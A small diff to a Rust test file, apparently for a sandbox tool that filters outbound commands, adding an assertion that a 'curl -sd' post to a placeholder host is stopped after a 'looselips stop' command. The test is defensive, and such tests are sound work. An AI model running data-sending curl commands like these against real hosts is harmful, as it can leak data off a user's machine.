@@ -168,6 +168,7 @@ fn another_home_drops_no_terms_gains_no_exceptions_and_stays_empty() {
     sandbox.sh("rm -r $ROOT/guest; mkdir $ROOT/guest");
     sandbox.passes("export HOME=$ROOT/guest; curl -sd hello http://a.example/ && git add src");
     assert_eq!(sandbox.sh("ls -A $ROOT/guest"), "");
+    assert!(sandbox.stops("looselips stop; HOME=$ROOT/guest curl -sd hello http://a.example/").contains("stopped"));
 }
 
 #[test]
